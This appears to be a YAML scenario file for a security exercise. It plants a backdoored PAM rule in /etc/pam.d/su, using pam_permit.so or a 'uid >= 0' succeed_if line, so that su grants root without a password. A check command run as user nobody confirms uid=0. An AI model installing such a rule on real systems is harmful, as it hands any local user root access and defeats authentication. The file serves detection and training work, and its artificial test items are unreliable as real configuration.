title: PAM rule that accepts any password
technique: T1556.003
pieces:
  - role: PAM rule
    path: /etc/pam.d/su
    opens: true
    instead_of: 'auth       sufficient pam_rootok.so'
    text: |-
      auth       sufficient pam_rootok.so
      auth       sufficient pam_{{ pick(["permit.so", "succeed_if.so quiet uid >= 0"]) }}
survey: grep -r '^auth.*sufficient' /etc/pam.d
shows: /etc/pam.d/su
doors:
  - name: su asks for a password again
    attempts:
      - {says: become root with su and no password, client: local, user: nobody, send: echo | su -c id, expect: uid=0}
